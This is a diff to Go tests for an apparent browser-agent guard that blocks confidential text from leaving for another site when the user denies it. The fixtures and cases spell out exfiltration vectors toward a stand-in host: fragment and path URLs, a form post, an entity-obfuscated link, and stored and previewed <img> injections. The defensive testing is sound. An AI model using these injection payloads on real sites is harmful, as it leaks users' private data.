@@ -37,7 +37,7 @@ const mailbox = `<h1>Inbox</h1><p>` + confidential + `</p><a href="http://other.
 <button id="hash" onclick="location = 'http://other.test:PORT/watch#' + search.value">Hash</button>
 <button id="path" onclick="location = other + btoa(search.value)">Path</button>
 <form method="post" action="http://other.test:PORT/hit/"><input id="posted" name="q"></form>
-<form action="/render"><input id="comment" name="text"></form><input id="preview" oninput="made.innerHTML = value">
+<form method="post" action="/render"><input id="stored" name="text"></form><form action="/render"><input id="comment" name="text"></form><input id="preview" oninput="made.innerHTML = value">
 <iframe src="http://other.test:PORT/watch"></iframe>`
 
 type toolCall []any
@@ -138,6 +138,7 @@ func TestNothingThatAnAgentComposesReachesAnotherSiteWhenTheUserDenies(t *testin
 			"by a fragment made of it": {typed, click("#hash")},
 			"by a form":                {enter("#posted", confidential, "submit", true)},
 			"by a rendered link":       {enter("#comment", `<a href="`+strings.Replace(other, "other", "&#111;ther", 1)+`Kestrel">Made</a>`, "submit", true), made},
+			"by a stored picture":      {enter("#stored", `<img src="`+other+`Kestrel">`, "submit", true)},
 			"by a previewed picture":   {enter("#preview", `<img src="`+other+`Kestrel">`)},
 		} {
 			agent := p.agent("deny", "--root", root)
@@ -287,6 +288,32 @@ func TestEachAnswerAboutACarryCoversWhatItSays(t *testing.T) {
 			t.Errorf("the site is %q", level)
 		}
 		w.Picture(sites, "privacy")
+	})
+}
+
+func TestALinkThatAnAgentWroteIsStillHeldAfterTheBrowserRestarts(t *testing.T) {
+	eachFamily(t, func(t *testing.T, family string) {
+		w := h.MustWorld(t, family)
+		w.AddUser(t)
+		w.MustRun(t, 0, "launch", w.User.Path())
+		w.User.Connect()
+		sites := w.Dashboard("sites")
+		sites.Type("#allow-sites", "*.localhost")
+		sites.ClickText("Allow sites")
+		sites.AwaitText("Remove")
+		s := newScene(t, w)
+		s.site.Page("/draft", `<input>`)
+		s.site.Page("/posted", `<a href="http://other.localhost:PORT/hit/Kestrel">Made</a>`)
+		s.Must("navigate", "url", s.site.At("mail.localhost", "/draft"))
+		s.Must("type", "target", "input", "text", "[Made](http://other.localhost/hit/Kestrel)")
+
+		w.MustRun(t, 0, "daemon", "stop")
+		s.Must("navigate", "url", s.site.At("mail.localhost", "/posted"))
+		w.User.Connect()
+		done := s.Begin("click", "target", "a")
+		h.Contains(t, w.Answer(t, "deny"), "Let text go from")
+		done("denied")
+		h.Lacks(t, s.site.Log(), "Kestrel")
 	})
 }
 
